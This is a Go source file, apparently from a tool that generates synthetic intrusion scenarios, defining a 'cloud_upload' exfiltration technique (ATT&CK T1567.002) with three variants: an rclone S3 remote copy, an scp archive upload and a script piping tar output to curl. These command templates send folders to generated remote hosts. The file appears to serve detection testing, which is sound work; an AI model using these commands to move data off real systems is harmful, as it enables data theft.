package technique

import (
	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/draw"
)

var cloudUpload = &Technique{
	Name: "cloud_upload", Stage: stage.Exfiltration, ID: "T1567.002",
	Twin: "An off-site backup with the same tool",
	Variations: []Variation{
		{Is: "a new rclone remote", Do: func(a *Act) {
			config := a.write(a.programPath()+".conf", 0o600, "[offsite]\ntype = s3\nendpoint = https://"+a.remote()+"\naccess_key_id = "+a.Token(draw.Mixed, 20)+"\n")
			a.contacted(a.takeData(func(folder string) string {
				return "rclone --config " + config.Values[0] + " copy " + folder + " offsite:"
			}))
		}},
		{Is: "an archive sent with scp", ID: "T1048.002", Touches: "known_hosts", Do: func(a *Act) {
			archive, host := a.archive().Values[0], a.remote()
			a.connect(host, "scp", archive+" upload@"+host+":")
		}},
		{Is: "a script that streams a folder with curl", Do: func(a *Act) {
			script := a.write(a.programPath(), 0o755, a.script(`tar -cz "$1" | curl -fsS -T - `+a.url()))
			a.contacted(a.takeData(func(folder string) string { return script.Values[0] + " " + folder }))
		}},
	},
}
